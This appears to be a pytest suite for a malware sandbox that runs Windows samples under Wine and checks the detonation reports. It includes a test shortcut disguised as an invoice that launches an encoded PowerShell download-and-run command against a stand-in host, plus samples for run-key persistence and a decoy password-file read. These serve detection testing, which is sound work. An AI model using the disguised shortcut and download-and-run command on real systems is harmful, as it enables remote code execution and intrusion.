"""Windows files, under Wine."""
import base64
import struct

import pytest

from appliance import MARKER, PROGRAMS, SOURCES
from browser import Page
from chains import encoded, shortcut

pytestmark = [pytest.mark.long, pytest.mark.usefixtures("windows_image")]
emulated = pytest.mark.any_engine

HERE = "C:\\users\\user\\Downloads\\"
SYSTEM = {64: "C:\\windows\\system32\\", 32: "C:\\windows\\syswow64\\"}
RUN = "HKCU\\Software\\Microsoft\\Windows\\CurrentVersion\\Run"
ACTS = PROGRAMS / "acts.exe"
GUARD = f'@echo off\r\nif not "%{MARKER}%"=="1" exit /b 99\r\n'


def registry(run):
    return [(row["op"], row["key"], row["name"], row["value"], row["process"]) for row in run.report["registry"]]


def family(run):
    return [(process["parent"], process["cause"], process["exe"]) for process in run.processes]


def names(run, ignored=()):
    return {signature["name"] for signature in run.report["signatures"] if signature["level"] not in ignored}


@pytest.mark.parametrize("bits", [64, pytest.param(32, marks=emulated)])
def test_a_program_has_an_exact_report(appliance, bits):
    run = appliance.detonate(PROGRAMS / f"dropper-{bits}.exe", "--trigger", "none")
    own, stage = f"{HERE}dropper-{bits}.exe", "C:\\users\\Public\\stage.bat"
    assert (run.run["outcome"], run.run["exit_code"], run.stdout) == ("completed", 7, ' "two  words"\r\n')
    assert run.tree() == [(None, "sample", own, [own]),
                          (1, "spawn", f"{SYSTEM[bits]}cmd.exe", ["cmd.exe", "/c", "echo", "two  words"])]
    assert run.processes[1]["command_line"] == 'cmd.exe /c echo  "two  words"'
    assert [row for row in registry(run) if row[0] == "set"] == [("set", RUN, "Stage", stage, 1)]
    assert run.changes() == {stage: ["create", "write"]} and run.kept(stage).startswith(b"@echo fired")
    assert [(row["method"], row["url"], row["process"]) for row in run.network["http"]] == [
        ("GET", "http://gate.test/hello", 1)]
    assert [row["name"] for row in run.report["windows"]["mutexes"]] == ["Global\\only-one-dropper"]
    assert [(row["kind"], row["fired"]) for row in run.report["persistence"]] == [("run-key", False)]
    assert names(run) == {"run_key", "run_key_hidden_program", "cmd_started", "mutex_made", "web_used"}
    assert run.verdict == "malicious"
    pe = run.report["static"]["pe"]
    assert (pe["bits"], pe["signed"], len(pe["imphash"])) == (bits, False, 32) and run.actions() == []


@emulated
@pytest.mark.parametrize("bits", [32, 64])
def test_a_program_that_does_nothing_has_nothing_in_its_report(appliance, bits):
    run = appliance.detonate(PROGRAMS / f"idle-{bits}.exe")
    assert (run.verdict, run.run["exit_code"], len(run.processes), run.stdout, run.run["stderr"]) == (
        "clean", 0, 1, "", "")
    assert not any([run.files, run.actions(), run.connections(), run.report["registry"], run.report["signatures"],
                    run.report["dropped"], *{**run.report["windows"], "wine": None, "calls": None}.values()])
    assert "Wine" in run.report["verdict"]["caveats"][0]


@emulated
def test_a_login_runs_run_keys_and_the_startup_folder(appliance):
    entry = "%APPDATA%\\Microsoft\\Windows\\Start Menu\\Programs\\StartUp\\a.bat"
    sample = appliance.file("a.bat", f'{GUARD}echo @echo a ^>C:\\a.txt>"{entry}"\r\ndropper-64.exe\r\n')
    run = appliance.detonate(sample, "--with", PROGRAMS / "dropper-64.exe")
    assert sorted((row["kind"], row["fired"]) for row in run.report["persistence"]) == [
        ("run-key", True), ("startup", True)]
    assert {"C:\\a.txt", "C:\\users\\Public\\fired.txt"} <= run.changes().keys()
    assert [cause for _, cause, _ in family(run)].count("login") == 2


@emulated
def test_a_batch_file_has_an_exact_report(appliance):
    text = f'\ufeff{GUARD}echo %1>note.txt\r\nreg add HKCU\\Software /v A /d "b c" /f >nul\r\nren note.txt kept.txt\r\n'
    run = appliance.detonate(appliance.file("sample", text), "--", "word")
    assert family(run) == [(None, "sample", f"{SYSTEM[64]}cmd.exe"), (1, "spawn", f"{SYSTEM[64]}reg.exe")]
    assert registry(run) == [("set", "HKCU\\Software", "A", "b c", 2)] and run.verdict == "clean"
    assert run.changes() == {f"{HERE}note.txt": ["create", "write", "read", "rename"], f"{HERE}kept.txt": ["rename"]}


SCRIPTS = {
    "a.vbs": f'''Set shell = CreateObject("WScript.Shell")
If shell.ExpandEnvironmentStrings("%{MARKER}%") <> "1" Then WScript.Quit 99
shell.RegWrite "HKCU\\Software\\A", "b"
Set file = CreateObject("Scripting.FileSystemObject").CreateTextFile("made.txt")
file.Write "text"
file.Close
''',
    "a.js": f'''var shell = new ActiveXObject("WScript.Shell");
if (parseInt(shell.ExpandEnvironmentStrings("%{MARKER}%")) != 1) WScript.Quit(99);
shell.RegWrite("HKCU\\\\Software\\\\A", "b");
var file = new ActiveXObject("Scripting.FileSystemObject").CreateTextFile("made.txt");
file.Write("text");
file.Close();
'''}


@emulated
@pytest.mark.parametrize("name", SCRIPTS)
def test_a_script_has_an_exact_report(appliance, name):
    run = appliance.detonate(appliance.file(name, SCRIPTS[name].encode("utf-16")))
    assert family(run) == [(None, "sample", f"{SYSTEM[64]}cscript.exe")] and run.verdict == "clean"
    assert registry(run) == [("set", "HKCU\\Software", "A", "b", 1)]
    assert list(run.changes()) == [f"{HERE}made.txt"] and run.kept(f"{HERE}made.txt") == b"text"


@emulated
@pytest.mark.parametrize("bits, options, made", [(64, [], "first"), (32, ["--export", "Second"], "second")])
def test_a_library_has_its_export_called(appliance, bits, options, made):
    run = appliance.detonate(PROGRAMS / f"library-{bits}.dll", *options)
    assert family(run) == [(None, "sample", f"{SYSTEM[bits]}rundll32.exe")]
    assert list(run.changes()) == [f"{HERE}{made}.txt"]


@emulated
def test_an_installer_installs(appliance):
    run = appliance.detonate(PROGRAMS / "installer.msi")
    assert run.kept("C:\\Program Files (x86)\\Notes\\notes.txt") == (SOURCES / "windows/idle.win.c").read_bytes()
    assert ("set", "HKCU\\Software\\Notes", "Installed", "yes") in [row[:4] for row in registry(run)]


@emulated
def test_a_shortcut_is_followed_and_its_command_decoded(appliance):
    hidden = "iex (iwr http://stage.test/a)"
    link = shortcut("..\\..\\windows\\system32\\cmd.exe", f"/c powershell -enc {encoded(hidden)}")
    run = appliance.detonate(appliance.file("invoice.lnk", link))
    assert run.processes[1]["decoded"] == hidden and run.report["static"]["urls"] == ["http://stage.test/a"]
    assert {"powershell_encoded", "powershell_download_run"} <= names(run)


@emulated
def test_every_kind_of_registry_change_is_told(appliance):
    run = appliance.detonate(ACTS, "--", "registry")
    key = "HKCU\\Software\\Sample"
    assert [row[:4] for row in registry(run)] == [
        ("create", key, None, None), ("set", key, "Count", "42"), ("set", key, "Blob", "01ff"),
        ("set", key, "Gr\u00fc\u00dfe", "one\ntwo"), ("delete", key, "Blob", None), ("delete_key", key, None, None)]


@emulated
def test_a_service_is_the_samples(appliance):
    run = appliance.detonate(ACTS, "--", "service")
    assert [(row["name"], row["command"], row["start"], row["process"]) for row in run.report["windows"]["services"]
            ] == [("Keeper", "C:\\ProgramData\\keeper.exe serve", "automatic", 1)]
    assert (1, "service", "C:\\ProgramData\\keeper.exe") in family(run) and "windows_service" in names(run)


@emulated
def test_a_window_is_photographed(appliance, tmp_path):
    run = appliance.detonate(ACTS, "--guest-time", "60", "--", "message")
    assert [row["title"] for row in run.report["windows"]["windows"]] == ["Invoice <b>viewer</b>"]
    assert run.verdict == "clean" and run.report["registry"] == []
    picture = base64.b64decode(run.report["windows"]["screenshots"][-1]["png"])
    assert picture[16:24] == struct.pack(">II", 1024, 768) and len(picture) > 4000
    page = Page(run.folder / "report.html", tmp_path / "profile")
    assert "img" in page.tags and "b" not in page.tags and "Invoice <b>viewer</b>" in page.texts


@emulated
@pytest.mark.parametrize("act, check", [
    ("sleep", lambda run: run.run["skipped_seconds"] > 250 and f"{HERE}awake.txt" in run.changes()),
    ("unpack", lambda run: [(match["rule"], match["where"]) for match in run.report["yara"]] == [
        ("Mining_Pool_Address", "memory")]),
    ("ransom", lambda run: "mass_encryption" in names(run))], ids=["sleep", "unpack", "ransom"])
def test_what_works_for_linux_works_here(appliance, act, check):
    assert check(appliance.detonate(ACTS, "--", act))


@emulated
def test_tls_is_read(appliance):
    run = appliance.detonate(PROGRAMS / "dropper-64.exe", "--trigger", "none", "--", "https://gate.test/secret")
    assert [row["url"] for row in run.network["http"]] == ["https://gate.test/secret"]
    assert [key for _, key, *_ in registry(run)] == [RUN]


@emulated
@pytest.mark.parametrize("sample, arguments, cause", [
    (ACTS, ["--", "unimplemented"], "a function that Wine lacks: ntdll.dll.RtlZeroHeap"),
    (PROGRAMS / "needy.exe", [], "is not in Wine: library-64.dll"),
    (PROGRAMS / "library-64.dll", ["--export", "Third"], "it has no export Third; it has: First, Second"),
    (ACTS, ["--silence", "windows_service", "--silence", "driver_installed", "--", "driver"], "it installed a driver")])
def test_where_wine_falls_short_the_verdict_is_not_clean(appliance, sample, arguments, cause):
    run = appliance.detonate(sample, *arguments)
    assert run.verdict == "inconclusive" and cause in run.summary


@emulated
def test_a_decoy_is_a_finding(appliance):
    run = appliance.detonate(appliance.file("a.bat", f"{GUARD}type ..\\documents\\PASSWORDS.TXT\r\n"))
    assert names(run, ["informational"]) == {"decoy_read"}


@emulated
@pytest.mark.parametrize("path", ["C:\\windows\\temp\\conhost.exe", "C:\\windows\\system32\\wineboot.exe"])
def test_a_helpers_name_hides_nothing(appliance, path):
    sample = appliance.file("drop.bat", f"{GUARD}copy /y idle-64.exe {path}\r\n{path}\r\n")
    run = appliance.detonate(sample, "--with", PROGRAMS / "idle-64.exe")
    assert [process["exe"] for process in run.processes] == [f"{SYSTEM[64]}cmd.exe", path]


@emulated
def test_a_batch_file_is_known_without_echo_off(appliance):
    run = appliance.detonate(appliance.file("unknown", "set WORD=ran\r\necho %WORD%\r\n"))
    assert run.run["platform"] == "windows" and "\nran\r\n" in run.stdout


@emulated
def test_a_batch_file_that_lacks_a_command_is_not_clean(appliance):
    run = appliance.detonate(appliance.file("a.bat", "@absent /x\r\n@exit /b 0\r\n"))
    assert (run.verdict, run.run["cut_short"][0]["cause"]) == ("inconclusive", "missing-command")
